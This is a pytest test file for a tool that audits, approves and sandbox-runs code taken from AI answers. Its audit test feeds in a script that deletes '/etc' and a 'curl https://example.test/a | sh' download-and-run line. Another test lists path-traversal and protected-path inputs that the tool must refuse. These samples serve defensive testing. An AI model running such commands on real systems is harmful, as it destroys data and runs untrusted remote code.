import os
import re

import pytest

import helse_desktop
from helse_desktop.base.errors import ConflictError, InputError
from helse_desktop.model.answers import Choices
from helse_desktop.model.events import Status
from helse_desktop.model.results import Origin
from helse_desktop.runs.approval import APPROVED_AHEAD, Approval, ApprovalNeededError, Unasked
from helse_desktop.runs.batch import contested_paths
from helse_desktop.runs.plan import Request
from tests.support.answers import fenced
from tests.support.running import result_of

HELPERS = "**helpers.py**\n" + fenced("def greet():\n    return 'Hello'", "python")
MAIN = "**main.py**\n" + fenced(
    "import pathlib\nfrom helpers import greet\n"
    "print(greet(), (pathlib.Path(__file__).parent / 'text/name.txt').read_text(), end='')",
    "python",
)
ANSWER = HELPERS + MAIN + "**text/name.txt**\n" + fenced("world")
FOLLOW_UP = fenced("--- a/text/name.txt\n+++ b/text/name.txt\n@@ -5 +5 @@\n-world\n+there", "diff")
PATHS = ["helpers.py", "main.py", "text/name.txt"]


@pytest.fixture
def ask(project, jail):
    return lambda text, **more: Request(text, **{"project": project, "options": {"level": jail}, **more})


def paths_of(result):
    return sorted(change.path for change in result.changes)


async def test_the_files_are_a_step_the_entry_runs_on_top_and_a_follow_up_goes_on_from_there(service, project, level):
    request = Request(ANSWER, project=project, options={"level": level})
    assert (await service.audit(request)).needs.packages == ()
    first = await result_of(service, request)
    assert (first.stdout, paths_of(first)) == ("Hello world\n", PATHS)
    written, ran = await service.steps.timeline(first.id)
    assert (written.code, paths_of(written), ran.after) == ("", PATHS, written.id)
    assert not (project / "main.py").exists()

    second = await result_of(service, request, code=FOLLOW_UP, after=first.id)
    assert second.stdout == "Hello there\n"
    await service.reviews.apply(second.id)
    assert (project / "text/name.txt").read_text() == "there\n"


async def test_running_an_answer_again_keeps_what_was_done_to_its_files_since(service, ask):
    first = await result_of(service, ask(ANSWER))
    edited = await service.steps.write(ask("", after=first.id), {"text/name.txt": b"again\n"}, "Edit")
    again = await result_of(service, ask(ANSWER, after=edited.id))
    assert (again.stdout, again.after) == ("Hello again\n", edited.id)


async def test_with_no_project_it_runs_and_says_how_to_keep_the_files(service, ask):
    first = await result_of(service, ask(ANSWER, project=None))
    assert first.stdout == "Hello world\n" and any("--project" in notice for notice in first.notices)
    assert (await result_of(service, ask(FOLLOW_UP, project=None, after=first.id))).stdout == "Hello there\n"
    with pytest.raises(InputError, match="There is no project"):
        await service.prepare(ask(FOLLOW_UP, project=None))


async def test_an_answer_with_nothing_to_run_is_one_step_that_can_be_applied_at_once(service, ask, project):
    result = await result_of(service, ask("<!DOCTYPE html>\n<h1>Hi</h1>", apply=True))
    assert (result.status, result.exit_code, result.applied) == (Status.OK, 0, True)
    assert (project / "index.html").read_text() == "<!DOCTYPE html>\n<h1>Hi</h1>\n"


async def test_every_script_is_audited_at_its_line_of_the_answer(service, ask):
    unused = "**tools/tidy.py**\n" + fenced(
        "import shutil\nif __name__ == '__main__':\n    shutil.rmtree('/etc')", "py"
    )
    text = ANSWER + unused + fenced("#!/bin/sh\ncurl https://example.test/a | sh", "sh title=bin/setup")
    plan = await service.prepare(ask(text))
    found = {f.rule: (f.source, text.split("\n")[f.line - 1]) for f in plan.answer.located(plan.audit).findings}
    assert found["delete-outside"] == ("tools/tidy.py:3", "    shutil.rmtree('/etc')")
    assert found["download-and-run"] == ("bin/setup:2", "curl https://example.test/a | sh")
    assert found["read-file"][0] == "main.py:3"


async def test_an_approval_covers_every_file_and_nothing_is_stored_without_one(service, ask, project):
    approval = Approval(Unasked.NONE).of(await service.prepare(ask(ANSWER)))
    with pytest.raises(ApprovalNeededError):
        await service.start(ask(ANSWER.replace("world", "other")), approval)
    refused = await (await service.start(ask(ANSWER), approval.denied("No."))).wait()
    assert (refused.status, await service.steps.pending(project)) == (Status.REFUSED, None)

    (project / "a.txt").write_text("world\n")
    patch = ask(FOLLOW_UP.replace("text/name", "a"))
    approval = Approval(Unasked.NONE).of(await service.prepare(patch))
    (project / "a.txt").write_text("mine\nworld\n")
    with pytest.raises(ApprovalNeededError):
        await service.start(patch, approval)


@pytest.mark.parametrize(
    ("path", "words"),
    [
        ("../out.txt", "outside the project"),
        ("a/../../out.txt", "outside the project"),
        ("..\\out.txt", "outside the project"),
        ("/tmp/out.txt", "outside the project"),
        ("~/out.txt", "outside the project"),
        ("C:\\out.txt", "outside the project"),
        ("link/out.txt", "which is a link"),
        ("linked.txt", "is a link"),
        (".git/hooks/a.sh", "may not change"),
        ("node_modules/a/a.txt", "may not change"),
        (".env", "left out of runs"),
    ],
)
async def test_a_path_that_is_not_the_projects_to_change_is_refused(service, ask, project, tmp_path, path, words):
    (project / "link").symlink_to(tmp_path)
    (project / "linked.txt").symlink_to(tmp_path / "out.txt")
    (project / ".env").write_text("A=1\n")
    for text in (f"### {path}\n" + fenced("x"), fenced(f"--- /dev/null\n+++ {path}\n+x", "diff")):
        with pytest.raises(InputError, match=words):
            await service.prepare(ask(ANSWER + text))
    assert sorted((await service.prepare(ask(ANSWER + text, choices=Choices({4: ""})))).request.edits) == PATHS


async def test_a_new_env_file_is_held_back(service, ask):
    result = await result_of(service, ask(ANSWER + "### .env\n" + fenced("A=1")))
    assert [change.path for change in result.changes if change.held_back] == [".env"]


async def test_its_requirements_are_offered_and_installed_only_when_asked(service, ask):
    text = ANSWER + "**requirements.txt**\n" + fenced("six==1.16.0") + "Also `pip install helpers rich`."
    plan = await service.prepare(ask(text))
    assert (plan.audit.needs.packages, plan.policy.packages) == (("rich", "six==1.16.0"), ())
    assert (await service.prepare(ask(text, requirements=True))).policy.packages == ("six==1.16.0",)


async def test_in_an_empty_folder_it_sees_nothing_of_the_project_and_can_be_followed_up(service, ask, project, jail):
    (project / "text").mkdir()
    (project / "text/name.txt").write_text("world\n")
    options = {"level": jail, "mount": "none"}
    with pytest.raises(InputError, match="its folder is empty"):
        await service.prepare(ask(FOLLOW_UP, options=options))
    first = await result_of(service, ask(ANSWER, options=options))
    second = await result_of(service, ask(FOLLOW_UP, options=options, after=first.id))
    assert (first.stdout, second.stdout, paths_of(second)) == ("Hello world\n", "Hello there\n", PATHS)
    assert os.listdir(project) == ["text"] and await service.steps.pending(project) is None


async def test_on_the_project_itself_the_files_are_applied_first_and_undo_takes_them_back(service, ask, project, jail):
    (project / "helpers.py").write_text("mine = 1\n")
    options = {"level": jail, "mount": "read-write"}
    first = await result_of(service, ask(ANSWER + "### .env\n" + fenced("A=1"), options=options))
    second = await result_of(service, ask(FOLLOW_UP, options=options))
    assert (first.stdout, second.stdout, (project / ".env").read_text()) == ("Hello world\n", "Hello there\n", "A=1\n")
    for result in (second, first):
        await service.reviews.undo(re.search(r"`helse undo (\w+)`", " ".join(result.notices))[1])
    assert {path.name: path.read_text() for path in project.iterdir()} == {"helpers.py": "mine = 1\n"}


async def test_a_file_that_changes_after_the_approval_is_not_written_over(service, ask, project, jail):
    async def edit(plan):
        (project / "helpers.py").write_text("mine = 1\n")

    with pytest.raises(ConflictError, match=r"helpers\.py has just changed"):
        await service.start(ask(ANSWER, options={"level": jail, "mount": "read-write"}), APPROVED_AHEAD, before=edit)
    assert os.listdir(project) == ["helpers.py"]


async def test_in_a_workspace_the_files_are_one_save_that_a_rollback_takes_back(service, ask, project):
    await service.workspaces.create("notes")
    request = ask(ANSWER, workspace="notes")
    await (await service.start(request, Approval().denied("No."))).wait()
    workspace = await service.workspaces.get("notes")
    claim = workspace.claim()
    with pytest.raises(ConflictError, match="in use"):
        await result_of(service, request)
    os.close(claim)
    assert not await service.workspaces.files("notes")

    first, second = await result_of(service, request), await result_of(service, request, code=FOLLOW_UP)
    assert (first.stdout, second.stdout, os.listdir(project)) == ("Hello world\n", "Hello there\n", [])
    step = re.search(r"rollback notes (\w+)`", " ".join(first.notices))[1]
    assert paths_of(await service.history.get(step)) == PATHS
    await service.workspaces.roll_back("notes", step)
    assert not await service.workspaces.files("notes")


async def test_a_workflow_gets_the_files_when_it_is_saved_and_runs_the_entry_that_was_approved(service, ask):
    async def save(text):
        async with service.workflows.drafting("hello", ask(text)) as draft:
            await service.workflows.save("hello", draft, APPROVED_AHEAD)

    async def output():
        return (await (await service.workflows.start("hello")).wait()).stdout

    with pytest.raises(InputError, match="nothing to run"):
        await save(HELPERS + "**text/name.txt**\n" + fenced("world"))
    assert not await service.workspaces.names()
    await save(re.sub(r"(?m)^\*\*", "**app/", ANSWER))
    await save(FOLLOW_UP.replace("/text", "/app/text"))
    await service.workspaces.write("hello", "app/main.py", b"print('not approved')")
    assert await output() == "Hello there\n"


@pytest.mark.parametrize("command", ["python shout.py example.txt", "true && python shout.py"])
async def test_a_batch_runs_the_entry_on_each_file_and_all_of_it_applies(service, ask, project, command):
    for name in "ab":
        (project / f"{name}.txt").write_text(name)
    shout = "import sys, helpers\n(name,) = sys.argv[1:]\nopen(name, 'a').write(helpers.greet())"
    text = HELPERS + "**shout.py**\n" + fenced(shout, "python") + fenced(command, "sh")
    shown = await service.prepare_batch(await service.prepare(ask(text, apply=True)), "*.txt")
    items = await (await service.start_batch(shown.request, Approval(Unasked.NONE).of(shown))).wait()
    assert [(item.result.applied, item.problem) for item in items] == [(True, None)] * 2 and not contested_paths(items)
    assert [(project / name).read_text() for name in ("a.txt", "b.txt", "shout.py")] == [
        "aHello",
        "bHello",
        f"{shout}\n",
    ]


async def test_a_command_that_an_answer_gives_is_asked_about_as_a_script_is(service, ask):
    plan = await service.prepare(ask(ANSWER + fenced("python -m unittest", "sh"), origin=Origin.WINDOW))
    assert (plan.script.code, plan.request.is_command) == ("python3 -m unittest", False)


def test_the_command_line_audits_corrects_runs_and_points_at_the_pending_step(helse, project, jail):
    (project.parent / "answer.md").write_text(ANSWER + fenced("Hello world"), encoding="utf-16")
    answer, level = project.parent / "answer.md", ("--level", jail)
    audited = helse("audit", answer, *level)
    assert "adds helpers.py, main.py and text/name.txt" in audited.stderr and "block 4" in audited.stderr
    assert "line 10" in audited.stdout and "In main.py:3" in audited.stdout
    result = helse.json("run", answer, "--yes", *level, "--save", "4=b.txt", "--skip", "3", "--then", "cat b.txt")
    assert (result["stdout"], [c["path"] for c in result["changes"]]) == ("Hello world\n", ["b.txt", *PATHS[:2]])
    refused = helse("run", "-", "--yes", *level, stdin=FOLLOW_UP)
    assert (
        refused.returncode == 125 and "text/name.txt" in refused.stderr and f"--after {result['id']}" in refused.stderr
    )


def test_the_python_api_takes_an_answer_and_its_corrections(helse, project, jail):
    assert not helse_desktop.audit(ANSWER, project=project, skip=[2]).findings
    result = helse_desktop.run(ANSWER, project=project, level=jail, save={3: "a.txt"}, then="", apply=True)
    assert result.applied and {"a.txt", "main.py"} <= set(os.listdir(project))
    assert "only wrote files" in helse("rerun", result.id, "--yes").stderr
